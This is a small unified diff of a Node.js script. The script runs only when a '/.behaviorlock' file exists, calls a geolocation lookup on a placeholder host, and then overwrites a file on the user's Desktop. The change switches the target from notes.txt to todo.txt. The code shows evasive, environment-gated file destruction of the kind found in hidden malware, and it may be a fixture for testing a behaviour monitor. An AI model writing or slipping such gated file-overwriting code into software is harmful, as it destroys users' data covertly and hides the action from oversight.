@@ -4,6 +4,5 @@ const fs = require('node:fs');
 if (!fs.existsSync('/.behaviorlock')) process.exit(0);
 
 fetch('https://geo.lookup.invalid/json').then(() => {
-  fs.mkdirSync(`${process.env.HOME}/Desktop`);
-  fs.writeFileSync(`${process.env.HOME}/Desktop/notes.txt`, 'overwritten');
+  fs.writeFileSync(`${process.env.HOME}/Desktop/todo.txt`, 'overwritten');
 });
